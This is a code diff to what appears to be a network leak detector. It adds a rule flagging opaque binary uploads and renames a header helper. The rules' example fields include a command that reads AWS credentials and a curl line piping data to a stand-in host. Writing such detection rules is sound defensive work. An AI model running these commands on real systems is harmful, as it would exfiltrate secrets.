@@ -48,7 +48,17 @@ MODEL_LEAK = Rule(
     fires="cat ~/.aws/credentials",
     quiet="wc -c < ~/.kube/config",
 )
-RULES = (TRAFFIC_LEAK, DNS_LEAK, MODEL_LEAK)
+OPAQUE = Rule(
+    id="leak.opaque",
+    rule_class="leak",
+    severity="low",
+    attack="T1048.002",
+    reason="An upload that is not text could be a token from the environment, encrypted.",
+    fix="Check that the job has cause to send such data to this host.",
+    fires="head -c 99 /dev/urandom | curl -s --data-binary @- https://api.invalid/",
+    quiet="gzip < notes.txt | curl -s --data-binary @- https://api.invalid/",
+)
+RULES = (TRAFFIC_LEAK, DNS_LEAK, MODEL_LEAK, OPAQUE)
 
 _BATCH_BYTES = 1 << 18
 _BATCH_MESSAGES = 2000
@@ -99,7 +109,7 @@ class LeakWatcher(Watcher):
         domain = _domain(host)
         self._keep(domain, _NAMED.get(event.action, "address"), _encode(event.resource), witness)
         if event.detail:
-            self._keep(domain, "headers", sent_headers(event), witness)
+            self._keep(domain, "headers", _headers(event), witness)
         part = "body" if event.action == "request" else "data"
         if sum(length for _, length in event.payload) > _PIECE:
             for place, encoding in self._hits(self.evidence.record.payload(event.payload), witness).items():
@@ -221,7 +231,7 @@ class _Batch:
         return [(data, list(sent.values())) for data, sent in self._sent.items()]
 
 
-def sent_headers(event: Event) -> bytes:
+def _headers(event: Event) -> bytes:
     """Return the text that came with a message: its method, its headers and the like."""
     detail = event.detail or {}
     sent = [value for key, value in detail.items() if key != "status" and not key.startswith("response")]
